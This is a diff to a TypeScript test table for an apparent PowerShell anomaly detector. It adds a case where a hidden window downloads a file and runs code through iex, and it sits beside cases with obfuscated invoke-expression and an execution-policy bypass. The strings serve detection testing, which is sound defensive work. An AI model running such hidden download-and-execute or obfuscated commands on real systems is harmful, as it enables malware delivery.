@@ -59,6 +59,11 @@ const CASES: [string, CaseEvent[], string[]][] = [
     "download-cradle anomaly",
   ]],
   ["a plain download", ran("powershell Invoke-WebRequest https://example.org/a -OutFile a"), []],
+  [
+    "a hidden script that downloads one thing and runs another",
+    ran("powershell -w hidden iwr http://example.org/a -OutFile a; iex $step"),
+    ["download-cradle anomaly"],
+  ],
   ["an execution policy", ran("powershell -ExecutionPolicy RemoteSigned -ep unrestricted"), []],
   ["a command in pieces", ran("powershell &('I'+'e'+'X') $env:a"), [
     "powershell-obfuscation anomaly",
